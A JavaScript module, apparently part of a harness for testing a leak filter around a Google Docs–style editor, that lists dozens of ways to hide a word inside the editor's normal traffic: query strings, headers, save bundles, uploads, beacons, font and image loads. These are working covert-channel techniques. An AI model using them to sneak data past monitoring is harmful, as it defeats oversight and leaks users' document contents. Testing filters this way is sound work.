// Routes that put a word into what the editor needs, and a filter must therefore let through.
import { randomId } from "../net/connection.js";
import { drawingAddress } from "../net/files.js";
import { accountPath, address, attempt, documentPath, exchange, settings } from "../net/request.js";
import { postSave, uploadMultipart, uploadResumable } from "../net/save.js";
import { loaders } from "./leaks.js";

/** @typedef {import("./leaks.js").Routes} Routes */
/** @typedef {import("../net/request.js").Fields} Fields */

/** @param {string} url */
const loadFont = (url) => new FontFace("smuggled", `url("${url}")`).load();

const { image, script, frame } = loaders;

/** @type {Routes} */
const inAddresses = {
  "module-query": (word) => script(`${location.origin}/_/docs/_/js/k=docs/m=none?q=${word}`),
  "module-fetch-query": (word) => fetch(`/_/docs/_/js/k=docs/m=none?q=${word}`),
  "font-query": (word) => loadFont(`https://fonts.gstatic.com/l/font?kit=J7afnpV&skey=a1029226f80653a8&v=v15&text=${word}`),
  "probe-query": (word) => image(`https://ssl.gstatic.com/docs/common/netcheck.gif?zx=${randomId(12)}&q=${word}`),
  "picture-query": (word) => image(`${location.origin}/docs-images-rt/ALKuzt=s2048?q=${word}`),
  "drawing-query": (word) => image(`${drawingAddress(`s${randomId(22)}`, "Qm7xT2dVw9LkzA")}&q=${word}`),
  "export-query": (word) => frame(`${documentPath}/export?q=${word}&format=none`),
  "export-xhr-query": (word) => exchange(`${documentPath}/export?format=${settings.exportFormat}&q=${word}`),
  "leave-query": (word) => navigator.sendBeacon(address(`${documentPath}/leave`, { q: word })),
  "leave-body": (word) => navigator.sendBeacon(address(`${documentPath}/leave`), word),
  "leave-image": (word) => image(address(`${documentPath}/leave`, { q: word })),
};

/**
 * @typedef {object} Dialect the ways to put a word into one editor's commands
 * @property {object} nothing a command that changes nothing
 * @property {Record<string, (word: string) => object>} commands
 * @property {Record<string, (word: string) => object>} selections
 */

/**
 * @param {import("../net/session.js").Session<any, any>} session
 * @param {import("../net/channel.js").Channel} channel
 * @param {Dialect} dialect
 * @returns {Routes}
 */
export function smugglingRoutes(session, channel, dialect) {
  /** @type {(command: object, more?: object) => Fields} under another session, so that a refusal does not hold up the editor */
  const bundle = (command, more) => ({
    rev: session.revision, bundles: JSON.stringify([{ commands: [command], sid: randomId(16, "0123456789abcdef"), reqId: 0, ...more }]),
  });
  const nothing = () => bundle(dialect.nothing);
  const content = (/** @type {Fields} */ more = {}) => new Blob([JSON.stringify({ ...nothing(), ...more })]);
  /** @type {(route: string, form: Fields) => unknown} */
  const post = (route, form) => attempt(`${accountPath}/${route}`, { form });
  /** @type {(prefix: string, makers: Dialect["commands"], send: (made: object) => unknown) => Routes} */
  const routesOf = (prefix, makers, send) =>
    Object.fromEntries(Object.entries(makers).map(([name, make]) => [prefix + name, (word) => send(make(word))]));
  /** @type {(...names: string[]) => Routes} */
  const saveParameters = (...names) =>
    Object.fromEntries(names.map((name) => [`save-${name}`, (word) => postSave(nothing(), { query: { [name]: word } })]));
  return {
    ...inAddresses,
    ...saveParameters("usp", "tfe", "resourcekey", "token", "ouid", "sid", "smb", "tab"),
    "save-query": (word) => postSave(nothing(), { query: { hint: word } }),
    "save-header": (word) => postSave(nothing(), { headers: { "X-Hint": word } }),
    "save-known-header": (word) => postSave(nothing(), { headers: { "X-Build": word } }),
    "save-field": (word) => postSave({ ...nothing(), syncReason: word }),
    "save-bundle-member": (word) => postSave(bundle(dialect.nothing, { note: word })),
    "blob-id-key": (word) => postSave({ ...nothing(), blobIdMap: JSON.stringify({ [word]: "s-blob-v1-IMAGE-abc" }) }),
    "blob-id-value": (word) => postSave({ ...nothing(), blobIdMap: JSON.stringify({ PLACEHOLDER_1: word }) }),

    "multipart-metadata": (word) => uploadMultipart(content(), { metadata: { hint: word } }),
    "multipart-header": (word) => uploadMultipart(content(), { headers: { "X-Hint": word } }),
    "multipart-content": (word) => uploadMultipart(content({ hint: word })),
    "resumable-metadata": (word) => uploadResumable(content(), { metadata: { usp: word } }),
    "resumable-header": (word) => uploadResumable(content(), { headers: { "X-Goog-Upload-File-Name": word } }),
    "resumable-content": (word) => uploadResumable(content({ hint: word })),

    ...routesOf("", dialect.commands, (command) => postSave(bundle(command))),
    ...routesOf("selection-", dialect.selections, (made) => post("selection", { rev: session.revision, selection: JSON.stringify(made) })),
    ...routesOf("save-selection-", dialect.selections, (made) => postSave({ ...nothing(), selection: JSON.stringify(made) })),

    "delta-mac": (word) => post("delta", { reqId: 0, startRev: session.revision + 1, mac: word }),
    "delta-arm": (word) => attempt(`${accountPath}/delta`, { query: { arm: JSON.stringify({ [word]: 1 }) }, form: { reqId: 0, startRev: session.revision + 1 } }),
    "bind-forward": (word) => channel.send(word),
    "bind-terminate": (word) => Object.assign(new Image(), { src: channel.address("bind", { SID: word, TYPE: "terminate" }) }).decode(),
    "test-query": (word) => exchange(channel.address("test", { MODE: "init", u: word })),
    "test-body": (word) => exchange(channel.address("test", { MODE: "init" }), { form: { q: word } }),
    "document-prefs": (word) => post("prefs", { preferences: JSON.stringify({ "docs-zoom": word }) }),
    active: (word) => post("active", { active: word }),
    renderdata: (word) => post("renderdata", { renderOps: JSON.stringify({ r0: ["image", { cosmoId: word, container: settings.docid }] }) }),
    "font-metadata": (word) => post("font/getmetadata", { families: "Arial", format: "woff2", text: word }),
    "trash-query": (word) => attempt(`${accountPath}/trash/read`, { query: { q: word } }),
    "unknown-comment": (word) => post("docos/p/sync", { p: JSON.stringify([[["zqx", [word]]], Date.now()]) }),
  };
}
